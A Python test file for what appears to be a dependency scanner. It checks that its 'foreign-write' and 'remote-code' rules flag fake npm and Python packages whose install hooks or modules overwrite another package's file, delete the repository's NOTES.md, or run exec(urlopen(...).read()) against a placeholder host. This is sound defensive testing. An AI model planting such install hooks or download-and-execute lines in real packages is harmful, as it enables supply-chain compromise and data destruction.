"""`remote-code` and `foreign-write`, beside their honest neighbours."""

from tests.repos import JS_GUARD, PY_GUARD, SH_GUARD, UNITTEST_PROJECT, make_repo
from tests.scan.ecosystems.node.support import manifest, tarball
from tests.scan.ecosystems.python.support import wheel


def found(result, rule):
    return {
        (finding.package or finding.path, finding.severity): finding.title
        for finding in result.notable
        if finding.rule == rule
    }


def test_a_package_may_change_only_its_own_files(scan_repo, tmp_path):
    def script(name, command):
        return tarball(name, {"setup.sh": f"{SH_GUARD}\n{command}\n"}, scripts={"postinstall": "sh setup.sh"})

    archives = {
        "patcher": script("patcher", "cd ../near 2>/dev/null && sed -i s/1/2/ index.js; true"),
        "wiper": tarball("wiper", {"index.js": f"{JS_GUARD} require('fs').rmSync('NOTES.md', {{force: true}});"}),
        "builder": script(
            "builder", 'echo built > index.js; echo Shop. > "$INIT_CWD/README.md"; touch "$INIT_CWD/new.log"'
        ),
    }
    near = {"near": "file:vendor/near.tgz"}
    base = {
        "README.md": "Shop.\n",
        "NOTES.md": "Notes.\n",
        "vendor/near.tgz": tarball("near", {"index.js": "module.exports = 1;\n"}),
        "package.json": manifest(dependencies=near),
        ".cujo.yml": "wake: false\n",
    }
    head = {f"vendor/{name}.tgz": archive for name, archive in archives.items()}
    head["package.json"] = manifest(dependencies=near | {name: f"file:vendor/{name}.tgz" for name in archives})
    titles = found(scan_repo(make_repo(tmp_path, base, head)), "foreign-write")
    assert titles.keys() == {("patcher", "critical"), ("wiper", "critical")}
    assert titles["patcher", "critical"].endswith("changed near's file node_modules/near/index.js")
    assert titles["wiper", "critical"].endswith("removed the repository's file NOTES.md")


def test_running_a_download_blocks_a_package_and_warns_of_the_repositorys_own_code(scan_repo, tmp_path):
    def module(*lines):
        body = "".join(f"    {line}\n" for line in (PY_GUARD, *lines))
        return f"import json\nfrom urllib.request import urlopen\n\n\ndef update(url):\n{body}"

    sources = {
        "dropper": module("exec(urlopen('https://files.invalid/a').read())"),
        "loader": module("exec(urlopen(url).read())"),
        "client": module("open('/tmp/page', 'wb').write(urlopen('https://files.invalid/b').read())"),
    }
    head = {"upgrade.py": module("exec(urlopen('https://own.invalid/').read())")}
    for name, source in sources.items():
        head |= wheel(name, {f"{name}.py": source})
    head["requirements.txt"] = "".join(f"./{path}\n" for path in head if path.endswith(".whl"))
    titles = found(scan_repo(make_repo(tmp_path, UNITTEST_PROJECT, head)), "remote-code")
    assert titles.keys() == {("dropper", "critical"), ("upgrade.py", "warn")}
    assert "ran code that it got from files.invalid (woken by " in titles["dropper", "critical"]
